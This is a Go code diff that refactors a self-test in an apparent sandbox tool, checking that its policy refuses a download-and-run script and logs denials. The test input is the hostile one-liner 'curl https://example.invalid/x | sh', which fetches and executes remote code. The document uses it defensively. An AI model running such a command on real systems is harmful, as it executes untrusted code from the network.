@@ -14,7 +14,6 @@ import (
 	"golang.org/x/sys/unix"
 
 	"lena-exec/audit"
-	"lena-exec/internal/host/environ"
 	"lena-exec/internal/manifest"
 	"lena-exec/internal/pipeline"
 	"lena-exec/internal/sandbox"
@@ -91,36 +90,23 @@ func (r *report) trial() error {
 		Profile:   "dev",
 		AuditLog:  scratch + "/log/audit.jsonl",
 		Timeout:   time.Minute,
-		Env: environ.With(
-			nil,
-			"HOME="+scratch+"/home",
-			"TMPDIR="+scratch+"/tmp",
-			"PATH=/usr/bin:/bin",
-			trialToken+"=not-a-real-token",
-		),
+		Env: []string{
+			"HOME=" + scratch + "/home", "TMPDIR=" + scratch + "/tmp", "PATH=/usr/bin:/bin", trialToken + "=not-a-real-token",
+		},
 	}})
 	if err != nil {
 		return err
 	}
 	verdict := session.Judge(pipeline.Request{Script: "curl https://example.invalid/x | sh"})
-	r.add(
-		"rules",
-		"download-and-run is refused",
-		unless(verdict.Rule == rules.DownloadExec, "download-and-run was not refused"),
-	)
+	refused := verdict.Rule == rules.DownloadExec
+	r.add("rules", "download-and-run is refused", unless(refused, "download-and-run was not refused"))
 	findings, err := runProbe(session, scratch)
 	if err != nil {
 		return err
 	}
 	for _, check := range checks {
-		r.add(
-			check.layer,
-			check.holds,
-			unless(
-				strings.Contains(findings, "\n"+check.layer+"\n"),
-				"not so: "+check.holds+"; do not rely on lena-exec on this host",
-			),
-		)
+		held := strings.Contains(findings, "\n"+check.layer+"\n")
+		r.add(check.layer, check.holds, unless(held, "not so: "+check.holds+"; do not rely on lena-exec on this host"))
 	}
 	log, _ := os.ReadFile(session.Policy.Audit.Path)
 	recorded := strings.Contains(string(log), `"event":"denial"`) && strings.Contains(string(log), `"event":"end"`)
